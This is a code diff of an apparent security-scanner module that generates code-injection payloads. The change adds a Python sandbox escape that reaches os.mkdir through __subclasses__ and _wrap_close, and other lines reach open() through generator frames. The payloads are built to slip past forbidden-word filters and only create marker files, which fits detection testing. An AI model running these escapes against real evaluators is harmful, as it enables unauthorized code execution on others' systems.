@@ -7,7 +7,7 @@ const deed = "evaluated the value as code";
 /** Each expression is written with single quotes only. */
 type Expression = (word: string, path: string) => string;
 
-/** It leads to Python's real built-in functions, with no name that a list of forbidden words is likely to have. */
+/** It leads into Python's interpreter, with no name that a list of forbidden words is likely to have. */
 const frame = (word: string): string => `(x for x in'${word}').gi_frame`;
 
 const inJavaScript: Expression = (word, path) =>
@@ -16,6 +16,9 @@ const inPython: Expression = (_, path) => `str(open('${path}','w').close())`;
 /** It also runs where the evaluator was given no built-in functions, which is no sandbox. */
 const inAnyPython: Expression = (word, path) =>
   `'${word}%d%.0s'%(1337*73,${frame("")}.f_builtins.get('open',''.format)('${path}','w'))`;
+/** It finds `os` with no built-in function, for a tool that shows nothing of the result. */
+const pastBuiltIns: Expression = (_, path) =>
+  `[c for c in().__class__.__base__.__subclasses__()if c.__name__=='_wrap_close'][0].__init__.__globals__['mkdir']('${path}')`;
 
 /** Whichever quotes the value stands in, one half ends them and the other half is text. */
 const outOfQuotes =
@@ -63,6 +66,7 @@ export const evaluator: PayloadKind = {
     // A tool that is meant to compute often refuses some words.
     return [
       ...common,
+      marking(pastBuiltIns),
       multiplying((word) => `'${word}'.__class__.__name__.__len__()`, "str".length),
       multiplying((word) => `'${word}'.at['constr'+'uctor']('return typeof this')().length`, "object".length),
     ];
